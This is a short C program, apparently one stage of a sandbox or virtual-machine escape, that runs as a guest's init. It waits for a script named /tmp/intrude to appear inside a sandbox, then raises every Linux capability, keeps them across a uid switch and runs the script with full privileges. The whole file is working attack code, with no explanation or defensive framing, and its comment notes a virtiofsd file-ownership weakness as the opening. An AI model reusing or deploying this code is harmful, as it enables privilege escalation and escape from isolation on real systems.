// Takes a guest over. It is the machine's init, and leaves behind a process with every capability and no filter, which
// runs the /tmp/intrude that appears in the box. Descriptor 9 is the guest kernel's sysrq-trigger.
#include <fcntl.h>
#include <stdlib.h>
#include <sys/mount.h>
#include <sys/prctl.h>
#include <sys/stat.h>
#include <sys/syscall.h>
#include <unistd.h>

enum { KEEP_CAPABILITIES_OVER_SETUID = 4 };

// An ordinary user's virtiofsd can make files as nobody else.
static void become(const struct stat *owner) {
  unsigned header[2] = {0x20080522}, sets[2][3];
  syscall(SYS_capget, header, sets);
  for (int half = 0; half < 2; half++) sets[half][2] = sets[half][1];
  syscall(SYS_capset, header, sets);
  for (int each = 0; each < 64; each++) prctl(PR_CAP_AMBIENT, PR_CAP_AMBIENT_RAISE, each, 0, 0);
  if (prctl(PR_SET_SECUREBITS, KEEP_CAPABILITIES_OVER_SETUID) || setgid(owner->st_gid) || setuid(owner->st_uid)) exit(1);
}

int main(int count, char **words) {
  if (fork()) return execv("/keeper", words);
  mkdir("/own", 0755);
  mount("proc", "/own", "proc", 0, NULL);
  struct stat script;
  while (stat("/own/1/root/box/root/tmp/intrude", &script) < 0) usleep(100000);
  if (dup2(open("/own/sysrq-trigger", O_WRONLY), 9) < 0 || chroot("/own/1/root/box/root") || chdir("/tmp")) return 1;
  become(&script);
  return system("PATH=/usr/sbin:/usr/bin:/sbin:/bin sh intrude");
}
